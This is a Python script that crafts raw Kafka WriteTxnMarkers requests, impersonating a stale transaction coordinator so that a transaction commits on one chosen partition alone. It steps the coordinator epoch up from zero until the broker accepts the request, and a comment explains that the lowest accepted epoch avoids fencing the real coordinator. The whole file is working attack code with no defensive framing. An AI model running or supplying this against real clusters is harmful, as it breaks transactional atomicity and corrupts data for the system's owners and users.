"""Commits a transaction on one partition alone, with the request that a stale coordinator sends."""

import asyncio
import struct
from contextlib import closing, suppress

WRITE_TXN_MARKERS = 27
COORDINATOR_FENCED = 52


async def commit_on(host, ports, producer, topic, partition):
    """`producer` is its id and epoch, as they are sent. Returns whether one of the brokers wrote the marker."""
    for port in ports:
        with suppress(OSError, asyncio.IncompleteReadError):
            reader, writer = await asyncio.open_connection(host, port)
            with closing(writer):
                # The lowest coordinator epoch that is taken, since a higher one would fence the real coordinator.
                epoch, error = 0, COORDINATOR_FENCED
                while error == COORDINATOR_FENCED:
                    writer.write(_request(producer, topic.encode(), partition, epoch))
                    answer = await reader.readexactly(int.from_bytes(await reader.readexactly(4)))
                    epoch, error = epoch + 1, int.from_bytes(answer[-6:-4])
                if not error:
                    return True
    return False


def _request(producer, topic, partition, coordinator_epoch):
    """Version 1, in which a length is one more than it is, and each structure ends with a zero."""
    header = struct.pack(">hhihx", WRITE_TXN_MARKERS, 1, 0, -1)
    topics = struct.pack(f">BB{len(topic)}sBix", 2, len(topic) + 1, topic, 2, partition)
    body = b"\2" + producer + b"\1" + topics + struct.pack(">ixx", coordinator_epoch)
    return len(header + body).to_bytes(4) + header + body
